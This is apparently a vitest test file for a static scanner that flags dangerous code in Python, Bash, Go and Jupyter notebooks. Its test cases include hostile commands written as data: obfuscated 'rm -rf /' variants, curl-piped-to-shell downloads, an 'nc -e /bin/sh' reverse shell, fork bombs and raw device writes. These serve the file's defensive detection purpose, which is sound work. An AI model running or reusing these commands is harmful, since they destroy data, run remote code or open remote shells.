import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { parsePolicy } from "@/lib/policy/parse/parse";
import { resolvePolicy } from "@/lib/policy/resolve";
import { THOROUGH } from "@/tests/support/thorough";
import { FileScan } from "./file-scan";
import { openParsers } from "./parsers";
import { decodeSource, languageOf } from "./source-file";

// The code in this file is only ever parsed.
const parse = await openParsers((file) => `node_modules/${file}`);

function newScan(yaml = "{}", limit?: number) {
  const policy = resolvePolicy(parsePolicy(`version: 1\nscan: ${yaml}`)).scan;
  return new FileScan(parse, { policy, home: "/home/u", scratch: "/srv/job" }, "/srv/job", limit);
}
const scan = (language: any, code: string, yaml?: string) => newScan(yaml).file(code, language).findings;

/** Such as `fork_bomb ?raw_socket`, where `?` marks a warning. */
const kinds = (findings: any[]) =>
  [...new Set(findings.map(({ type, level }) => (level === "error" ? type : `?${type}`)))].sort().join(" ");

const SHELL = "shell_execution";
const DELETE = "destructive_file_operation";
const PICKLE = "unsafe_deserialization";
const DOWNLOAD = "download_to_shell";
const PRIVILEGE = "privilege_change";

function table(language: string, rows: Record<string, string[]>, wrap = (code: string) => code) {
  const cases = Object.entries(rows).flatMap(([expected, codes]) => codes.map((code) => [code, expected]));
  describe(language, () => {
    test.each(cases)("%j gives %j", (code, expected) =>
      expect(kinds(scan(language, wrap(code)))).toBe(expected),
    );
  });
}

table("python", {
  "": [
    "model.eval()",
    "import ast\nast.literal_eval(text)",
    "from ast import literal_eval as eval\neval(text)",
    "# os.system('x')\ns = 'eval(x)'\n'''\nimport ctypes\n'''",
    "import re\nre.compile(p)",
    "from re import compile\ncompile(p)",
    "def f(eval):\n    return eval(1)",
    "import platform\nplatform.system()",
    "from mine import system\nsystem(x)",
    "import yaml\nyaml.load(f, Loader=yaml.SafeLoader)",
    "torch.load(p, weights_only=True)",
    "import shutil\nshutil.rmtree('build'); shutil.rmtree('/srv/job/out')",
    "d = tempfile.mkdtemp()\nshutil.rmtree(d)",
    "open('/dev/null', 'w'); open('/dev/sda', 'rb')",
    "while True:\n    if os.fork() == 0:\n        os._exit(0)\n    os.wait()",
  ],
  [SHELL]: [
    "import subprocess\nsubprocess.run(\n    cmd,\n    shell=True,\n)",
    "from os import system as s\ns(x)",
    "def f():\n    s(x)\nfrom os import system as s",
    "import os as o\nrun = o.system\nrun(x)",
    "from os import *\nsystem(x)",
    "__import__('os').system(x)",
    "getattr(os, 'sys' + 'tem')(x)",
    "import importlib\nimportlib.import_module('os').popen(x)",
    "list(map(os.system, commands))",
    "subprocess.call(['bash', '-c', 'ls'])",
    "subprocess.run(x, shell=flag)",
    "options = {'shell': True}\nsubprocess.run(x, **options)",
    "functools.partial(subprocess.run, shell=True)",
  ],
  [`?${SHELL}`]: ["subprocess.run(['ls', '-l'], shell=False)", "os.execvp(p, args)"],
  [`${DELETE} ${SHELL}`]: ["os.system('rm -r ' '-f /')", "c = 'rm -rf /etc'\nos.system(f'{c}/{name}')"],
  [`?${SHELL} ${DELETE}`]: ["subprocess.run(['rm', '-rf', '/'])", "subprocess.run('rm -rf ~'.split())"],
  dynamic_code: [
    "eval(x)",
    "ｅｘｅｃ(x)",
    "class A:\n    def eval(self, x):\n        return eval(x)",
    "eval = eval(x)",
  ],
  [`dynamic_code ${SHELL}`]: ["exec('import os; os.system(x)')"],
  "?dynamic_code": ["importlib.import_module(name)"],
  [PICKLE]: [
    "import pickle as p\np.loads(b)",
    "yaml.load(f)",
    "import numpy as np\nnp.load(f, allow_pickle=True)",
  ],
  [DELETE]: [
    "shutil.rmtree('/')",
    "shutil.rmtree('../other')",
    "from pathlib import Path\nshutil.rmtree(Path.home() / 'data')",
    "os.chdir('/etc')\nshutil.rmtree('ssl')",
  ],
  [`?${DELETE}`]: [
    "shutil.rmtree(p)",
    "p = 'out'\ndef f(p):\n    shutil.rmtree(p)",
    "pathlib.Path('/etc/a').unlink()",
  ],
  raw_socket: ["from socket import *\nsocket(AF_INET, SOCK_RAW)"],
  "?raw_socket": ["import socket\nsocket.socket()"],
  [PRIVILEGE]: ["os.setuid(0)", "os.chmod(p, 0o4755)"],
  device_write: ["open('/dev/sda', mode='wb')"],
  fork_bomb: ["while True:\n    os.fork()"],
  blocked_module: ["import ctypes.util", "from ctypes import CDLL", "__import__('ctypes')"],
  syntax_error: ["def f(:\n  pass", "x = 'open"],
});

table("bash", {
  "": [
    "rm -rf ./build out/* /srv/job/tmp",
    'd=$(mktemp -d); trap \'rm -rf "$d"\' EXIT; rm -rf "$d/x" "$TMPDIR/y" "$PWD/z"',
    'cd "$(dirname "$0")"; rm -rf build',
    "(cd /etc; ls); rm -rf ssl",
    "curl -s https://a.test/x | sha256sum",
    "curl a.test | python3 -m json.tool; curl a.test | bash ./count.sh; curl a.test | perl -ne print",
    "# rm -rf /\necho 'sudo rm -rf /' \"curl x | sh\"",
    "cat <<EOF >notes\nsudo rm -rf /\nEOF",
    "command -v sudo",
    "echo x >/dev/null 2>/dev/stderr; dd if=/dev/sda of=copy; mkfs.ext4 disk.img",
    "chmod 755 x; chmod u-s x",
    "f() { [ $1 = 0 ] && return; f $(($1 - 1)) | cat; }",
    "while true; do work & wait; done",
    "exec 3<>lock",
    "for i do echo $i; done",
    "socat readline$opts exec:bc",
  ],
  [DELETE]: [
    "rm -r -f /",
    "/bin/rm --recursive \\\n  -- ~",
    "r\\m -fR '/'e\"tc\"",
    'rm -rf "$HOME/$name"',
    "rm >/dev/null -rf /",
    "rm -rf /srv/job/../job2",
    "cd / && rm -rf *",
    "c='rm -rf'; d=/usr; $c $d",
    "env A=1 nice -n 5 timeout 3 rm -rf /",
    "echo /usr | xargs rm -rf",
    "find / -name x -delete",
    "echo $(rm -rf /)",
    "bash -ec \"sh -c 'rm -rf /'\"",
    "bash <<'E'\nrm -rf /\nE",
    "cat <<-E | sh\n\trm -rf /\n\tE",
    "sh <<< 'rm -rf /'",
    "echo 'rm -rf /' | sh",
    "eval 'rm -rf /'",
    "python3 - <<E\nimport shutil\nshutil.rmtree('/')\nE",
  ],
  [`?${DELETE}`]: ['rm -rf "$1"', "rm -rf /tmp/build", "rm /etc/motd"],
  [SHELL]: ["python3 -uc 'from os import system as s; s(x)'"],
  [DOWNLOAD]: [
    "curl -fsSL a.test |\n  bash -s -- -y",
    "wget -qO- a.test | tee log | gunzip | python3 -",
    'sh -c "$(curl a.test)"',
    "bash <(curl a.test)",
    "source <(curl a.test)",
    "bash < <(wget -O- a.test)",
    'x=$(curl a.test); eval "$x"',
    "curl a.test 2>/dev/null | (sh)",
  ],
  [`${DOWNLOAD} ${PRIVILEGE}`]: ["curl a.test | sudo -E bash -"],
  [`?${DOWNLOAD}`]: ["curl -o i.sh https://a.test; sh i.sh"],
  dynamic_code: ['eval "$1"', 'eval "$a $b"', "echo eAo= | base64 -d | sh"],
  "?dynamic_code": ['eval "$(conda shell.bash hook)"'],
  [PRIVILEGE]: ["sudo ls", "chmod u+s x", "chmod 4755 x"],
  device_write: [
    "dd if=x of=/dev/sda",
    "echo x > /dev/sda",
    "mkfs.ext4 /dev/sdb1",
    "echo b | tee /proc/sysrq-trigger",
  ],
  raw_socket: ["exec 3<>/dev/tcp/a.test/80", "nc -e /bin/sh a.test 1"],
  fork_bomb: [":(){ :|:& };:", "b() {\n  b &\n  b &\n}", "while :; do work & done"],
  syntax_error: ["if true; then", "bash -c 'echo \"'"],
});

table(
  "go",
  {
    "": [
      '// exec.Command("x")\ns := "exec.Command"',
      'os.RemoveAll("out")',
      'd, _ := os.MkdirTemp("", "")\nos.RemoveAll(d)',
    ],
    [SHELL]: ['exec.CommandContext(\nctx,\n"ls",\n)', "x.Command(name)", "run := exec.Command\nrun(name)"],
    [`${DOWNLOAD} ${SHELL}`]: ['exec.CommandContext(ctx, "sh", "-c", `curl a.test | sh`)'],
    [DELETE]: ["os.RemoveAll(root)"],
    [PRIVILEGE]: ["Setuid(0)"],
    raw_socket: ["Socket(AF_INET, SOCK_RAW, 0)", 'net.Dial("ip4:icmp", host)'],
    device_write: ['os.OpenFile("/dev/sda", os.O_WRONLY, 0)'],
    dynamic_code: ["plugin.Open(p)"],
    fork_bomb: ["for { go main() }"],
    syntax_error: ["if {{"],
  },
  (body) =>
    `package main\nimport ("os"; "os/exec"; x "os/exec"; . "syscall"; "net"; "plugin")\nfunc main() {\n${body}\n}\nconst root = "/"`,
);

const goFile = (imports: string, body = "") => `package main\nimport ${imports}\nfunc main() {\n${body}\n}`;

test.each([
  'u "unsafe"',
  '. "unsafe"',
  '_ "unsafe"',
  '(\n"fmt"\nu /* why */ `unsafe`\n)',
  "u `uns\rafe`",
  'u "\\U00000075ns\\x61fe"',
])("Go's import %j is a blocked module", (imports) => {
  expect(kinds(scan("go", goFile(imports), "{ blocked_modules: [unsafe] }"))).toBe("blocked_module");
});

test.each([
  ["x `os/exec`", "x.Command(p)", SHELL],
  ['x "os/exec"', "x := x.Command(p)", SHELL],
  ['x "os/exec"', "{ x := mine() }\nx.Command(p)", SHELL],
  ['x "os/exec"', "x := mine()\nx.Command(p)", ""],
  ['(x "os/exec"; "a.test/x")', "x.Command(p)", SHELL],
  ['_ "os/exec"', "exec.Command(p)", ""],
  ['. "os/exec"', "Command(p)", SHELL],
  ['. "os/exec"', "run(Command)", SHELL],
  ['. "os/exec"', "c := &Cmd{Path: p}", SHELL],
  ['. "os/exec"', "Command := Command(p)", SHELL],
  ['. "os/exec"', "if Command := 1; ok {}\nCommand(p)", SHELL],
  ['. "os/exec"', "var f func(Command int)\nCommand(p)", SHELL],
  ['. "os/exec"\nvar f = func() { Command := 1 }', "Command(p)", SHELL],
  ['. "os/exec"', "f := func(Command func()) { Command() }", ""],
  ['. "os/exec"', "for { c := Command(p); c.Start() }", `fork_bomb ${SHELL}`],
  ['. "syscall"', "for { ForkExec(p, nil, nil) }", `fork_bomb ${SHELL}`],
  ['(. "fmt"; . "os")', 'RemoveAll(Getenv("HOME"))', DELETE],
  ['o "os"', 'p := "out"\nif ok { p = "/" }\no.RemoveAll(p)', DELETE],
  ['o "os"', 'p := "/"\nif ok { p := "out" }\no.RemoveAll(p)', DELETE],
])("after Go's import %j, %j gives %j", (imports, body, expected) => {
  expect(kinds(scan("go", goFile(imports, body)))).toBe(expected);
});

test("a blocked Go function is found by its package's name, without the version", () => {
  const code = goFile('r "math/rand/v2"', "r.Int()");
  expect(kinds(scan("go", code, "{ blocked_functions: [rand.Int] }"))).toBe("blocked_function");
});

test("a finding has its line, also inside nested code", () => {
  const code = "true\npython3 - <<'E'\nimport os\n\nos.system('''\nls\nsudo id''')\nE\nrm -rf \\\n  /\n";
  expect(scan("bash", code).map(({ line, excerpt }) => `${line} ${excerpt}`)).toEqual([
    "5 os.system(''' ls sudo id''')",
    "7 sudo id",
    "9 rm -rf \\ /",
  ]);
  expect(scan("bash", "exec 3<>/dev/tcp/a.test/1")[0].excerpt).toBe("exec 3<>/dev/tcp/a.test/1");
});

test("a notebook's code cells count, with their magics and each other's imports", () => {
  const cells = [
    { cell_type: "markdown", source: "eval(x)" },
    ...[
      ["%matplotlib inline\n", "from os import system as s\n", "np.load?\n", "x = (1\n", "%y)"],
      "if x:\n    out = !curl a.test | sh\n%time s(x)",
      "%%bash\n\nrm -rf /",
      "'''\n!sudo id\n'''",
      "%%perl\n1",
    ].map((source) => ({ cell_type: "code", source })),
  ];
  expect(
    scan("notebook", JSON.stringify({ cells })).map(({ cell, line, type }) => [cell, line, type]),
  ).toEqual([
    [3, 2, DOWNLOAD],
    [3, 3, SHELL],
    [4, 3, DELETE],
    [6, 1, "not_scanned"],
  ]);
  for (const text of ["{", "null", '{"cells": [null]}'])
    expect(kinds(scan("notebook", text))).toBe("syntax_error");
});

test.each([
  ["blocked_modules: [http]", "python", "from http import client", "", "blocked_module"],
  ["blocked_modules: [http]", "python", "import httpx", "", ""],
  ["blocked_modules: [net]", "go", 'package a\nimport h "net/http"', "", "blocked_module"],
  ["blocked_functions: [os.getenv]", "python", "from os import getenv as g\ng('A')", "", "blocked_function"],
  ["blocked_functions: [print]", "python", "print(1)", "", "blocked_function"],
  ["blocked_functions: [print]", "python", "page.print(1)", "", ""],
  [
    "blocked_functions: [http.Get]",
    "go",
    'package a\nimport h "net/http"\nvar _ = h.Get(u)',
    "",
    "blocked_function",
  ],
  ["blocked_functions: [scp]", "bash", "nohup /usr/bin/scp a b", "", "blocked_function"],
  ["blocked_patterns: ['(?i)prod-db\\.\\w+']", "python", "connect('PROD-db.test')", "", "blocked_pattern"],
  ["blocked_patterns: [prod-db]", "bash", "true # prod-db", "", ""],
  ["allowed_paths: [/data/out, ~/cache]", "bash", "rm -rf /data/out/a ~/cache", DELETE, ""],
  ["allowed_paths: [/data/out]", "bash", "rm -rf /data/output", DELETE, DELETE],
  ["allowed_paths: [/dev/ttyUSB0]", "python", "open('/dev/ttyUSB0', 'w')", "device_write", ""],
])("%s on the %s %j", (yaml, language, code, before, after) => {
  expect([kinds(scan(language, code)), kinds(scan(language, code, `{ ${yaml} }`))]).toEqual([before, after]);
});

test.each([
  ["blocked_patterns: ['(a)\\1']", /line 2.*not an RE2 pattern/],
  ["blocked_patterns: ['x*']", /every line/],
  ["blocked_modules: ['os.*']", /wildcard/],
  ["blocked_functions: ['rm -rf']", /one name/],
])("%s is refused", (yaml, cause) => expect(() => newScan(`{ ${yaml} }`)).toThrow(cause));

test("no pattern hangs, and what is not scanned to its end is an error", () => {
  expect(scan("python", `${"a".repeat(50_000)}_`, "{ blocked_patterns: ['^(a+)+$'] }")).toEqual([]);
  const vast = `{ blocked_patterns: ['${"[ab]{999}".repeat(20)}\\bc'] }`;
  expect(kinds(newScan(vast, 100).file(`'${"ab".repeat(500_000)} c'`, "python").findings)).toBe(
    "not_scanned",
  );
  expect(kinds(scan("bash", `${"eval ".repeat(20)}true`))).toBe("not_scanned");
  expect(kinds(scan("python", "#".repeat(5_000_000)))).toBe("not_scanned");
  expect(kinds(scan("python", "eval(x)"))).toBe("dynamic_code");
});

test("no finding holds a secret", () => {
  const key = "-----BEGIN PRIVATE KEY-----\nMIIhunter2\n-----END PRIVATE KEY-----";
  const findings = [
    ...scan("bash", 'TOKEN=hunter2\nsh -c "sudo login $TOKEN"\ncurl https://u:hunter2@a.test | sh'),
    ...scan("python", "subprocess.run(['db', '--password', 'hunter2'])"),
    ...scan("python", `k = '''${key}'''`, "{ blocked_patterns: [MII] }"),
  ];
  expect(findings).toHaveLength(4);
  expect(JSON.stringify(findings)).not.toContain("hunter2");
});

test("a file is read as its interpreter would, or not at all", () => {
  expect(languageOf("a.sh", "#!/usr/bin/env -S python3 -u\n")).toBe("python");
  expect(decodeSource(Buffer.from("\ufeffeval(x)", "utf16le"))).toEqual({ text: "eval(x)" });
  expect(decodeSource(Buffer.from("#!python\n# coding: utf-7\n#+AAo-eval(x)"))).toHaveProperty("fault");
  expect(kinds(scan("bash", "echo \\\r\nsudo id\r\n"))).toBe(PRIVILEGE);
  expect(kinds(scan("bash", "#!/bin/sh\rsudo id\r"))).toBe("syntax_error");
  expect(kinds(scan("python", "# a\reval(x)"))).toBe("dynamic_code");
});

test("any text is scanned to its end", () => {
  const pieces =
    "eval ( ) ' \" ` $ { } | & ; < << = . , \\ \n # rm sh -c os system import for E \0 \ud800 😀".split(" ");
  const text = fc
    .array(fc.constantFrom(" ", ...pieces), { maxLength: 30, size: "max" })
    .map((each) => each.join(""));
  fc.assert(
    fc.property(fc.constantFrom("python", "bash", "go"), text, (language, code) => {
      expect(kinds(scan(language, code))).not.toContain("not_scanned");
    }),
    { numRuns: THOROUGH ? 50_000 : 500, seed: 1 },
  );
});
